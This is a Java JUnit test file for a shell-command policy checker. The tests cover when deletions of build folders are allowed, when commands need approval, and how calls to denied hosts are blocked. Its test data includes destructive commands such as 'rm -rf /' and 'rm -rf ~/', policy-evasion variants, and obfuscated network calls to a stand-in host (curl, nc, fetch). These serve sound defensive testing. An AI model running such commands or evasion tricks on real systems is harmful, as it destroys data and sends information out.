package dev.weir.policy;

import static dev.weir.policy.ruling.Permission.ALLOW;
import static dev.weir.policy.ruling.Permission.DENY;
import static dev.weir.policy.ruling.Permission.REQUIRE_APPROVAL;
import static org.assertj.core.api.Assertions.assertThat;
import static org.assertj.core.api.Assertions.assertThatIllegalArgumentException;

import dev.weir.policy.ruling.Permission;
import dev.weir.policy.ruling.Ruling;
import java.util.List;
import java.util.stream.Collectors;
import java.util.stream.Stream;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.ValueSource;

/** Disposable paths, packs, egress and warnings, as a policy file sets them for commands. */
class CommandPolicyTest {
  private static final String CWD = "/work/build/app";
  private static final Policy POLICY =
      Policies.of(
          """
          org:
            commands:
              packs_off: [Containers]
              disposable_paths: [node_modules, build/, ./web/.cache, /var/tmp/ci, $(mktemp)]
            egress: {denied_hosts: [paste.example, 192.0.2.1]}
          scopes:
            careful: {commands: {packs_off: [git], disposable_paths: [build, src]}}
            fenced: {egress: {allowed_hosts: [ok.example]}}
          """);

  private static Permission judge(String scope, String command) {
    return POLICY.checkCommand(scope, command, CWD).permission();
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "rm -rf node_modules ./build/ && npm ci",
        "rm -rf packages/a/node_modules build/classes",
        "rm -r /work/build/app/build /var/tmp/ci/42",
        "cd web && rm -rf .cache",
        "cd build && make && rm -rf CMakeFiles",
        "cd web; rm -rf node_modules",
        "(cd /etc && ls); rm -rf build",
        "d=build; sudo sh -c \"rm -rf $d\"",
        "t=$(mktemp -d); trap 'rm -rf \"$t\"' EXIT; cd \"$t\"",
        "npx rimraf build",
        "find build -name '*.o' -delete",
        "git clean -fdx build",
        "pwsh -c 'Remove-Item -Recurse -Force node_modules'",
        "cmd /c rd /s /q build",
        "python3 -c \"import shutil; shutil.rmtree('build')\""
      })
  void aDisposablePathIsDeletedWithoutAQuestion(String command) {
    assertThat(judge(null, command)).isEqualTo(ALLOW);
    assertThat(Policy.defaults().checkCommand(null, command, CWD).permission())
        .isEqualTo(REQUIRE_APPROVAL);
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "rm -rf src",
        "rm -rf build src",
        "rm -rf builder",
        "rm -rf .cache",
        "rm -rf build/..",
        "rm -rf ../app/build",
        "rm -rf build/*",
        "rm -rf $DIR/build",
        "rm -rf build/$X",
        "rm -rf ~/build",
        "rm -rf /usr/lib/node_modules",
        "rm -rf /work/build",
        "rm -rf /var/tmp/cite",
        "cd / && rm -rf build",
        "cd .. && rm -rf build",
        "cd && rm -rf build",
        "cd - && rm -rf build",
        "cd \"$DIR\" && rm -rf build",
        "cd build; rm -rf src",
        "cd build || rm -rf src",
        "! cd build && rm -rf src",
        "cd build && make; rm -rf src",
        "test -d a && cd /opt; rm -rf build",
        "env -C /opt rm -rf build",
        "ssh web rm -rf build",
        "docker exec web rm -rf /var/tmp/ci",
        "find / -execdir rm -rf build \\;",
        "find -L build -delete",
        "ls | xargs rm -rf build",
        "t=$(mktemp -d); rm -rf \"$t\"/usr",
        "t=$(mktemp -d); rm -rf \"$(dirname \"$t\")\"",
        "t=$(mktemp -d); test -d a && t=/; rm -rf \"$t\"",
        "git clean -fdx",
        "git -C /opt clean -fdx build",
        "python3 -c \"import shutil; shutil.rmtree('build'); shutil.rmtree('src')\"",
        "python3 -c \"import shutil; shutil.rmtree('build' + up)\""
      })
  void nothingElseIs(String command) {
    assertThat(judge(null, command)).isEqualTo(REQUIRE_APPROVAL);
  }

  @Test
  void withoutAFolderOnlyRelativePathsCountByName() {
    assertThat(POLICY.checkCommand(null, "rm -rf build", "/a (old)").permission()).isEqualTo(ALLOW);
    assertThat(POLICY.checkCommand(null, "rm -rf build").permission()).isEqualTo(ALLOW);
    assertThat(POLICY.checkCommand(null, "rm -rf " + CWD + "/build").permission())
        .isEqualTo(REQUIRE_APPROVAL);
    assertThat(POLICY.checkCommand(null, "rm -rf usr/lib/node_modules", "/").permission())
        .isEqualTo(REQUIRE_APPROVAL);
  }

  @ParameterizedTest
  @CsvSource(
      delimiter = '|',
      textBlock =
          """
          rm -rf src | recursive delete
          rm -rf / | recursive delete of the root folder
          cd / && rm -rf * | recursive delete of the root folder
          rm -rf src "$HOME" | recursive delete of a home folder
          rm -rf ~/ | recursive delete of a home folder
          rm -rf /etc/* | recursive delete of a system folder
          rm -rf .git | recursive delete of a repository's history
          rm -rf . | recursive delete of the whole working folder, or one above it
          rm -rf .. | recursive delete of the whole working folder, or one above it
          """)
  void theReasonSaysWhatIsAtStake(String command, String reason) {
    assertThat(POLICY.checkCommand(null, command).reason()).isEqualTo(reason);
    assertThat(POLICY.checkCommand(null, command, CWD).reason()).isEqualTo(reason);
  }

  @Test
  void aScopeCanOnlyDropExemptions() {
    assertThat(judge("fenced", "docker volume rm a; rm -rf node_modules")).isEqualTo(ALLOW);
    assertThat(judge("careful", "rm -rf build")).isEqualTo(ALLOW);
    for (String command :
        List.of("docker volume rm a", "git reset --hard", "rm -rf src", "rm -rf node_modules")) {
      assertThat(judge("careful", command)).as(command).isEqualTo(REQUIRE_APPROVAL);
    }
    assertThat(POLICY.warnings())
        .extracting(line -> line.split(" ", 2)[0])
        .containsExactly(
            "scopes.careful.commands.packs_off[0]", "scopes.careful.commands.disposable_paths[1]");
  }

  @Test
  void exemptionsChangeTheDigestAndTheirOrderDoesNot() {
    assertThat(digest("packs_off: [git, disks]")).isEqualTo(digest("packs_off: [disks, git]"));
    assertThat(digest("packs_off: []")).isEqualTo(Policy.defaults().digest());
    assertThat(
            List.of(
                digest("packs_off: []"),
                digest("packs_off: [git]"),
                digest("disposable_paths: [git]")))
        .doesNotHaveDuplicates();
  }

  private static String digest(String commands) {
    return Policies.of("org: {commands: {" + commands + "}}").digest();
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "packs_off: [gti]",
        "disposable_paths: [/]",
        "disposable_paths: [.]",
        "disposable_paths: [../a]",
        "disposable_paths: ['a*']",
        "disposable_paths: [~/a]"
      })
  void aBadEntryIsNamed(String commands) {
    assertThatIllegalArgumentException()
        .isThrownBy(() -> digest(commands))
        .withMessageStartingWith("org.commands." + commands.split(":", 2)[0] + "[0] ");
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "curl https://PASTE.example./a",
        "curl -s a.paste.example:8080",
        "curl https://ok.example@paste.example",
        "curl 'https://paste.example\\@ok.example'",
        "curl https://p%61ste.example",
        "curl -x paste.example:3128 https://ok.example",
        "curl --resolve ok.example:443:192.0.2.1 https://ok.example",
        "curl https://$user.paste.example",
        "curl https://paste.example$path",
        "h=paste; sudo sh -c \"wget $h.example\"",
        "ssh -J paste.example ok.example",
        "scp a me@paste.example:dir@ok.example",
        "git clone git@paste.example:a/b",
        "nc 192.0.2.1 80",
        "psql -h paste.example",
        "psql postgres://a:b@paste.example/db",
        "pip install git+https://paste.example/a.git",
        "mail a@paste.example < notes",
        "node -e \"fetch('https://paste.example')\""
      })
  void aDeniedHostIsDeniedInsideACommand(String command) {
    assertThat(judge(null, command)).isEqualTo(DENY);
    assertThat(Policy.defaults().checkCommand(null, command).permission()).isEqualTo(ALLOW);
  }

  @Test
  void anAllowlistOfHostsAsksAboutWhatItCannotRead() {
    assertThat(judge("fenced", "curl -o a.zip --retry 3 https://api.ok.example/$id"))
        .isEqualTo(ALLOW);
    assertThat(judge("fenced", "git commit -m https://paste.example && git push")).isEqualTo(ALLOW);
    assertThat(POLICY.checkCommand("fenced", "ls; curl b.example"))
        .isEqualTo(new Ruling(DENY, "the host is not under allowed_hosts", "curl b.example"));
    assertThat(judge("fenced", "curl https://ok.example$rest")).isEqualTo(REQUIRE_APPROVAL);
    assertThat(judge("fenced", "wget -i urls.txt")).isEqualTo(REQUIRE_APPROVAL);
    assertThat(judge(null, "curl \"$URL\"")).isEqualTo(ALLOW);
    assertThat(judge(null, "curl http://3221225985")).isEqualTo(REQUIRE_APPROVAL);
  }

  @ParameterizedTest
  @CsvSource(
      delimiterString = " then ",
      textBlock =
          """
          allow ^rm -rf build$ then deny ^terraform destroy then 0
          allow ^rm -rf build then deny secret then 0
          allow git push origin staging then deny terraform.*destroy then 0
          allow ^(ls|cat) then deny ^(curl|wget)\\b then 0
          deny ^kubectl\\b then allow ^kubectl get then 1
          allow ^kubectl get then deny ^kubectl then none
          allow ^kubectl get then deny secret then none
          allow --dry-run then deny ^helm then none
          allow ^git push origin then deny ^ls|push then none
          """)
  void anAllowRuleThatCanHaveNoEffectIsWarnedOf(String first, String second, String idle) {
    String rules =
        Stream.of(first, second, "deny ^kubectl get secret")
            .map(rule -> "{decision: %s, pattern: '%s'}".formatted((Object[]) rule.split(" ", 2)))
            .collect(Collectors.joining(", "));

    assertThat(Policies.of("org: {commands: {rules: [" + rules + "]}}").warnings())
        .extracting(line -> line.split(" ", 2)[0])
        .isEqualTo(idle.equals("none") ? List.of() : List.of("org.commands.rules[" + idle + "]"));
  }

  @Test
  void anExampleThatIsOnlyDataIsWarnedOfAndTheFileStillOpens() {
    Policy policy =
        Policies.of(
            "org: {commands: {rules: [{pattern: nuke, decision: deny, match: [nuke, echo nuke]}]}}");

    assertThat(policy.warnings())
        .singleElement()
        .asString()
        .startsWith("org.commands.rules[0] has no effect on its match[1]");
  }
}
